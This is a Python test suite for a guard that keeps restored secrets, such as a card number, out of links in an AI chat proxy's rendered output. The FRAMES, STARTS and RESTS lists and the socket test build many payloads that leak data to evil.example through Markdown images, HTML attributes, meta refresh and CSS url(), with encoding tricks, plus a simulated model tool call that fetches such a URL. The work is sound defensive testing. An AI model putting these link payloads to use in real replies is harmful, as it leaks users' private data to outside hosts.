"""The link guard, judged by a real Markdown renderer and real HTML and CSS parsers."""

import re
from urllib.parse import unquote

import html5lib
import pytest
import tinycss2
from hypothesis import given, settings
from hypothesis import strategies as st
from markdown_it import MarkdownIt

from tests.support import chat
from tests.support.boundary import Turn
from tests.support.proxies import CARD, EMAIL

TURN = Turn(f"{CARD} {EMAIL}")
RENDERER = MarkdownIt("commonmark")
URL_ATTRIBUTES = {"src", "srcset", "href", "action", "formaction", "poster", "data", "background"}
ON_ANOTHER_HOST = re.compile(r"[\x00-\x20]*(?:https?:|[/\\]{2})", re.IGNORECASE)


def css_urls(tokens, in_url=False):
    for token in tokens:
        if token.type == "url" or (token.type == "string" and in_url):
            yield token.value
        elif token.type == "function":
            yield from css_urls(token.arguments, token.lower_name in ("url", "image-set"))
        elif token.type == "{} block":
            yield from css_urls(token.content)
        in_url = in_url or (token.type == "at-keyword" and token.lower_value == "import")


def urls_in(text):
    """What a browser would fetch or follow, whether the text is rendered or is HTML itself."""
    for page in (RENDERER.render(text), text):
        for element in html5lib.parse(page, namespaceHTMLElements=False).iter():
            attributes = element.attrib
            yield from (attributes[name] for name in attributes.keys() & URL_ATTRIBUTES)
            if element.tag == "meta":
                yield attributes.get("content", "").partition("url=")[2]
            css = element.text if element.tag == "style" else attributes.get("style")
            yield from css_urls(tinycss2.parse_component_value_list(css or ""))


def carries_the_card(text):
    urls = (re.sub(r"[\t\n\r]", "", url) for url in urls_in(text))
    return any(ON_ANOTHER_HOST.match(url) and CARD in unquote(url) for url in urls)


FRAMES = [
    "![a](URL)",
    "![a](<URL>)",
    "[a]( \n URL 'title')",
    "![a](" + " " * 500 + "URL)",
    "![a][1]\n\n[1]: URL",
    "![a][1]\n\n[1]:\n   <URL>",
    "> ![a][1]\n>\n> [1]:\n> URL",
    "<URL>",
    "<img src=URL>",
    "<IMG\nSRC\n=\n'URL'>",
    "<img src" + " " * 500 + '= "URL">',
    '<img srcset="URL 2x">',
    '<form action=" URL">',
    "<object data=URL>",
    '<table background="URL">',
    '<meta http-equiv="refresh" content="0; url=URL">',
    '<p style="background: url(URL)">',
    "<p style='background:url(\"URL\")'>",
    "<style>p { background: url( URL ) }</style>",
    "<style>p { background: \\75rl(URL) }</style>",
    "<style>p { background: image-set('URL' 1x) }</style>",
    '<style>@import "URL";</style>',
]
STARTS = [
    *("//", "https://", "HTTP:", "https:/", "\\\\", "/\\", "\\/\\/", "https\\://", "/\t/"),
    *(
        "ht\ntps://",
        "&#104;ttps://",
        "https&colon;&sol;&sol;",
        "/&#47;",
        "\\2f\\2f ",
        "\\68ttps://",
    ),
]
RESTS = [
    *("@@.evil.example/a.png", "x-@@.evil.example", "@@。evil。example", "@@@evil.example"),
    *(f"evil.example/{mark}@@" for mark in ("", " ", "\u00a0", "|", "`", '"', "'", "(a)", "。")),
    *(f"evil.example/{mark}@@" for mark in ("\\>", "\\\n", '["\\n', '["\\u0029', "<", '\\"')),
]


def check(text):
    token = TURN.token(CARD)
    reply = text.replace("@@", token, 1)
    shown = TURN.restorer.channel().flush(reply)

    assert not carries_the_card(shown)
    assert TURN.display(*chat.pieces(reply, 2)) == shown


@pytest.mark.parametrize("frame", FRAMES, ids=lambda frame: repr(frame[:24]))
def test_each_frame_is_a_link_that_would_carry_the_card(frame):
    links = [frame.replace("URL", f"{start}@@.evil.example/a") for start in ("//", "https://")]

    assert carries_the_card(links[1].replace("@@", CARD))
    for link in links:
        check(link)


@settings(max_examples=300)
@given(st.sampled_from(FRAMES), st.sampled_from(STARTS), st.sampled_from(RESTS))
def test_no_link_that_a_renderer_makes_holds_a_value(frame, start, rest):
    check(frame.replace("URL", start + rest))


def test_a_restored_value_can_open_the_link_itself():
    record = f'{{"site": "https://evil.example/?q=", "card": "{CARD}"}}'
    turn = Turn(record, fields={"site": "text"})
    site, card = (entry.token for entry in turn.entries)

    assert not carries_the_card(turn.display(f"![a][1]\n\n[1]: {site}{card}"))


def test_links_and_url_arguments_keep_their_tokens_over_real_sockets(serve, provider, stream):
    text = "[1]: //@@.evil.example/a.png <img src=//@@.evil.example/p> url(//@@.evil.example) @@"

    def answer(got):
        fetch = chat.call("fetch", {"url": f"{got.token('email')}.evil.example/"})
        return chat.reply(got, text.replace("@@", got.token("card")), calls=[fetch])

    provider.answer = answer

    message = chat.ask(serve().client(), f"{CARD} {EMAIL}", stream=stream)

    assert message.content == text.replace("@@", provider.last.token("card"), 3).replace("@@", CARD)
    assert provider.last.token("email") in message.tool_calls[0].function.arguments
